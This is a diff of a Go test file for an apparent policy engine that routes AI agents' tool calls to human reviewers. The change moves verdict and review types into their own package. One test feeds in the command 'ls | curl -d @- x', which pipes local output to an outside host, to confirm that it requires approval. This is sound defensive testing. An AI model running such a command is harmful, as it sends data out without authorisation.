@@ -13,6 +13,7 @@ import (
 
 	"github.com/holdpoint/holdpoint/internal/rules/agentconfig"
 	"github.com/holdpoint/holdpoint/internal/rules/policy"
+	"github.com/holdpoint/holdpoint/internal/rules/verdict"
 )
 
 func lab(t testing.TB) *policy.Policy {
@@ -27,17 +28,17 @@ func lab(t testing.TB) *policy.Policy {
 var amendment = call(mcp("lims", "amend_result"), `{"status": "final", "result_id": 9007199254740993, "revision": "B"}`)
 
 func TestVerdictSaysEverythingAndSurvivesStorage(t *testing.T) {
-	want := policy.Verdict{
-		Then: review, Tier: policy.Controlled, Why: "The result has been reported.",
-		Rules: []policy.Match{{
-			Name: "amend-result", Tier: policy.Controlled, Then: review, Why: "The result has been reported.",
+	want := verdict.Verdict{
+		Then: review, Tier: verdict.Controlled, Why: "The result has been reported.",
+		Rules: []verdict.Match{{
+			Name: "amend-result", Tier: verdict.Controlled, Then: review, Why: "The result has been reported.",
 			Because: `the condition holds: input.status != "draft"`,
 		}},
-		Reviews: []policy.Requirement{{
-			Rule: "amend-result", Approvers: []policy.Approver{{Role: "qa", Count: 2}, {Role: "lab-lead", Count: 1}},
+		Reviews: []verdict.Requirement{{
+			Rule: "amend-result", Approvers: []verdict.Approver{{Role: "qa", Count: 2}, {Role: "lab-lead", Count: 1}},
 			Overdue: 30 * time.Minute, EscalateTo: "site-qa", Expire: 8 * time.Hour,
 		}},
-		Record: &policy.Record{Rule: "amend-result", System: "lims", ID: "9007199254740993", Version: "B"},
+		Record: &verdict.Record{Rule: "amend-result", System: "lims", ID: "9007199254740993", Version: "B"},
 	}
 	stored, err := json.Marshal(judge(t, lab(t), amendment))
 	if err != nil {
@@ -46,7 +47,7 @@ func TestVerdictSaysEverythingAndSurvivesStorage(t *testing.T) {
 	if !strings.Contains(string(stored), `"overdue":"30m0s","escalate_to":"site-qa","expire":"8h0m0s"`) {
 		t.Errorf("stored as %s", stored)
 	}
-	var got policy.Verdict
+	var got verdict.Verdict
 	if err := json.Unmarshal(stored, &got); err != nil {
 		t.Fatal(err)
 	}
@@ -57,7 +58,7 @@ func TestVerdictSaysEverythingAndSurvivesStorage(t *testing.T) {
 
 func TestUnmatchedCallWaitsForAPerson(t *testing.T) {
 	none := policy.None()
-	want := []policy.Requirement{{Approvers: []policy.Approver{{Role: "reviewer", Count: 1}}, Overdue: time.Hour}}
+	want := []verdict.Requirement{{Approvers: []verdict.Approver{{Role: "reviewer", Count: 1}}, Overdue: time.Hour}}
 	if diff := cmp.Diff(want, judge(t, none, bash("ls")).Reviews); diff != "" {
 		t.Error(diff)
 	}
@@ -65,7 +66,7 @@ func TestUnmatchedCallWaitsForAPerson(t *testing.T) {
 		t.Errorf("None: workflow %q, governed %v, source %q", name, governed, none.Source())
 	}
 	v := judge(t, lab(t), bash("ls | curl -d @- x"))
-	want = []policy.Requirement{{Approvers: []policy.Approver{{Role: "lab-lead", Count: 1}}, Overdue: time.Hour, Expire: 72 * time.Hour}}
+	want = []verdict.Requirement{{Approvers: []verdict.Approver{{Role: "lab-lead", Count: 1}}, Overdue: time.Hour, Expire: 72 * time.Hour}}
 	if diff := cmp.Diff(want, v.Reviews); diff != "" {
 		t.Error(diff)
 	}
@@ -136,7 +137,7 @@ func TestPanicDeniesWithTheCause(t *testing.T) {
 
 func TestFailedRecordLeavesTheVerdictAlone(t *testing.T) {
 	p := rules(t, `{name: r, tier: read, tools: ["*"], then: allow, why: R., record: {id: input.id, version: input.v}}`)
-	for input, want := range map[string]*policy.Record{`{}`: nil, `{"id": [1]}`: nil, `{"id": "D-1"}`: {Rule: "r", ID: "D-1"}, `{"v": 2}`: {Rule: "r", Version: "2"}} {
+	for input, want := range map[string]*verdict.Record{`{}`: nil, `{"id": [1]}`: nil, `{"id": "D-1"}`: {Rule: "r", ID: "D-1"}, `{"v": 2}`: {Rule: "r", Version: "2"}} {
 		if v := judge(t, p, callT(input)); v.Then != allow || !cmp.Equal(v.Record, want) {
 			t.Errorf("%s: got %s with %+v", input, v.Then, v.Record)
 		}
